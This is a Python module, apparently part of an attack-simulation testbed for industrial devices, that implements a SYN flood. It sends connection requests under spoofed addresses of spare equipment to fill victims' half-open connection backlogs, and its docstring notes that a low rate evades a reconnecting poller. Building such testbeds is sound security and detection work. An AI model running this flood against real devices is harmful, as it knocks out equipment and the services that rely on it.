"""Fill a device's backlog of half-open connections."""

from attacks.effects import starved
from attacks.frames import syn
from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate


class SynFlood(Attack):
    """Send connection requests under the addresses of spare equipment, which never answers.

    A low rate keeps out a poller that reconnects each time. An open connection suffers only once
    the link itself is full.
    """

    label = "dos"
    technique = "T0814"

    rate: Rate = 300

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol != "mqtt"

    async def run(self, foothold: Foothold) -> None:
        own, rng = foothold.mac(foothold.device), foothold.rng
        targets = [(foothold.mac(v) + own, v.ip, foothold.port(v)) for v in foothold.victims]
        async for count in foothold.ticks(self.rate):
            macs, ip, port = targets[count % len(targets)]
            foothold.send(syn(macs, rng.choice(foothold.spare_ips), ip, port, rng.randbytes(12)))

    def effect(self, seen: Observations) -> Effect:
        return starved(seen)
